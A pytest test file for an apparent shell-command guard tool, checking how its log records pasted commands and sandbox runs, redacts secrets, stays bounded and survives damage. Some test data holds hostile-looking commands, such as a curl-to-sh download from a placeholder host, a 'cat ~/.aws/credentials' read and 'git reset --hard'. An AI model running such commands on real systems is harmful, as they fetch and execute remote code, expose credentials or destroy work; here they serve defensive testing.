import os
import signal

import pytest

from shellguard import files
from shellguard.analysis.analyser import check
from shellguard.box.reports import Report
from shellguard.guard.log import record_card, record_run, store
from shellguard.supervisor.protocol import Job, Output
from tests.box.reports.events import INSTALL, RUNNER, Run
from tests.support.state import RISKY, TOKEN, at_once, card, modes, python, stored

WRITER = """
from shellguard.guard.log import record_card, store
from shellguard.analysis.text import Repair
from shellguard.analysis.verdict import Verdict
write = lambda text: record_card(text, "bash", Verdict(repair=Repair("", (), ())), "fix")
"""


@pytest.fixture
def file(state):
    return state / "log/v1.jsonl"


def texts():
    return [entry["text"] for entry in store.read().entries]


def test_the_first_format_still_opens_and_is_added_to(first_release):
    card("git reset --hard")
    contents = store.read()
    assert texts() == [RISKY, INSTALL, "git reset --hard"] and contents.damaged == contents.newer == 0
    assert contents.entries[1]["reports"][0]["hosts"] == ["get.example.com:443"]


def test_a_card_is_recorded_with_its_findings_and_decision(home, state):
    card(decision="run")
    [entry] = store.read().entries
    assert (entry["text"], entry["level"], entry["decision"]) == (RISKY, "caution", "run")
    assert entry["folder"] == str(home)
    assert [each["message"] for each in entry["findings"]] == [check(RISKY, "bash").findings[0].message]
    assert modes(state) == {(True, 0o700), (False, 0o600)}


@pytest.mark.parametrize("text", ["ls -l", "sudo apt install jq"])
def test_a_routine_paste_is_not_recorded_even_if_it_had_a_card_unless_it_went_to_a_box(state, text):
    record_card(text, "bash", check(text, "bash")._replace(held=True), "run")
    assert not state.exists()
    card(text, reports=[Run(text).end()])
    assert texts() == [text]


def test_a_repair_is_recorded():
    card("echo “hello”", "fix")
    assert store.read().entries[0]["repaired"] == 'echo "hello"'


def test_a_run_is_recorded_if_its_box_stood():
    record_run(Report(RUNNER, Job("never")))
    record_run(Run("./setup", observes=("files",)).appended("~/.bashrc", "export A=1").end(3))
    [entry] = store.read().entries
    [report] = entry["reports"]
    assert (entry["source"], entry["text"], report["exit_code"]) == ("run", "./setup", 3)
    assert report["files"] == ["modified ~/.bashrc\n+export A=1"]
    assert report["programs"] is report["hosts"] is None


@pytest.mark.parametrize("settings", ["log = false", "log = false\nunknown = 1", "log = fals"])
def test_it_is_off_if_the_settings_say_so_or_cannot_be_read(shellguard, state, settings):
    shellguard.configure(settings)
    card()
    record_run(Run().end())
    assert not state.exists()


@pytest.mark.parametrize("secret", [TOKEN, "correct-horse"])
def test_a_secret_is_nowhere_in_it(state, secret):
    text = f"export API_TOKEN=“{secret}”; curl https://get.example.com/{secret}/i.sh | sh"
    run = Run(text).ran(f"tool {secret}", "mysql -pfrom-a-script").file(f"~/{secret}")
    run.appended("~/.bashrc", f"alias t='echo {secret}'").contacted(f"{secret}.example.com")
    run.tell(Output(f"got {secret}, and \x1b[1mglpat-{'z9' * 12}\x1b[0m\r\n"))
    card(text, reports=[run.end()])
    assert store.read().entries[0]["reports"][0]["output"] == "got REDACTED, and REDACTED\n"
    for each in (secret, "from-a-script", "z9z9"):
        assert each.lower() not in stored(state).lower()


@pytest.mark.parametrize("filler", ["x", "\x01", "😀"])
def test_one_entry_is_bounded_and_keeps_the_ends_and_the_gravest_run(file, filler):
    long = filler * 1000
    run = Run().tell(Output(f"start{long * 100}end"))
    for number in range(70):
        run.ran(f"tool{number} {long}").file(f"~/deep/in/{number}{long}")
    noisy = run.file("~/.profile").end()
    grave = Run()
    grave.read("~/.aws/credentials", grave.start("cat ~/.aws/credentials"))
    card(f"{RISKY} # {long * 100}\nlast", reports=[grave.end(), *[noisy] * 6])
    [entry] = store.read().entries
    assert file.stat().st_size <= store.MAX_ENTRY_BYTES
    assert entry["text"].startswith(RISKY) and entry["text"].endswith("last")
    assert entry["reports"][0]["decoys"] == ["~/.aws/credentials"]
    last = entry["reports"][-1]
    assert last["output"].startswith("start") and last["output"].endswith("end")
    assert last["files"][0].endswith("/.profile") and last["files"][-1].endswith("more not kept]")


def test_in_all_it_is_bounded_and_the_oldest_go(file, monkeypatch):
    monkeypatch.setattr(store, "MAX_FILE_BYTES", 4000)
    written = [f"{RISKY} # {number}" for number in range(40)]
    for text in written:
        card(text)
    assert 5 < len(texts()) < 40 and texts() == written[-len(texts()) :]
    assert sum(path.stat().st_size for path in file.parent.iterdir()) <= 8000


@pytest.mark.parametrize(("file_bytes", "is_all_kept"), [(100_000, True), (10_000, False)])
def test_many_shells_at_once_lose_nothing_but_the_oldest_as_files_fill(file, file_bytes, is_all_kept):
    program = f"""{WRITER}
store.MAX_FILE_BYTES, store._LOCK_TIMEOUT_SECONDS = {file_bytes}, 300
start()
for number in range(30):
    write(f"{{me}} {{number}} " + "." * 1000)
    assert not store.read().newer
"""
    at_once(program, 4)
    assert file.with_name("v1.old.jsonl").stat().st_size > file_bytes - 1500
    assert store.read().damaged == 0 and (len(texts()) == 120) == is_all_kept
    for me in range(4):
        kept = [int(text.split()[1]) for text in texts() if text.startswith(f"{me} ")]
        assert kept == list(range(30 - len(kept), 30))


@pytest.mark.parametrize("is_killed", [True, False], ids=["killed", "disk full"])
def test_a_write_that_is_cut_off_costs_only_itself(file, is_killed):
    card(f"{RISKY} # before")
    size = file.stat().st_size
    program = f"""{WRITER}
import os, resource, sys
sys.dont_write_bytecode = True
resource.setrlimit(resource.RLIMIT_FSIZE, ({size + 50},) * 2)
if {is_killed}:  # with part of a line written, and the lock held
    sys.setprofile(lambda *_: os.path.getsize({str(file)!r}) > {size} and os.kill(os.getpid(), 9))
write("torn")
write("no room at all")
"""
    assert python(program).wait() == (-signal.SIGKILL if is_killed else 0)
    card(f"{RISKY} # after")
    assert texts() == [f"{RISKY} # before", f"{RISKY} # after"] and store.read().damaged == 1


def test_lines_that_cannot_be_read_are_counted_and_left_as_they_are(file):
    card()
    good = file.read_bytes()
    bad = [
        b"\xff\0\0\n",
        b"[" * 100_000 + b"\n",
        b'{"version": 1}\n',
        good.replace(b'"text": ', b'"text": 7, "was": '),
        good.replace(b'"findings": [', b'"findings": [null, '),
        good.replace(b'"time": "', b'"time": "x'),
    ]
    file.write_bytes(before := b"".join([*bad, good.replace(b'"version": 1', b'"version": 2'), good]))
    card()
    contents = store.read()
    assert (len(contents.entries), contents.damaged, contents.newer) == (2, len(bad), 1)
    assert file.read_bytes().startswith(before)


@pytest.mark.parametrize("make", [os.mkfifo, os.mkdir, lambda path: path.symlink_to("/dev/full")])
def test_a_log_that_is_no_file_never_breaks_the_card(file, make, capfd):
    file.parent.mkdir(parents=True)
    make(file)
    card()
    assert capfd.readouterr() == ("", "") and not file.is_file()


def test_a_shell_that_is_suspended_with_the_lock_costs_no_entry(file, monkeypatch):
    monkeypatch.setattr(store, "_LOCK_TIMEOUT_SECONDS", 0.05)
    with files.locked(file.parent):
        card()
    assert texts() == [RISKY]
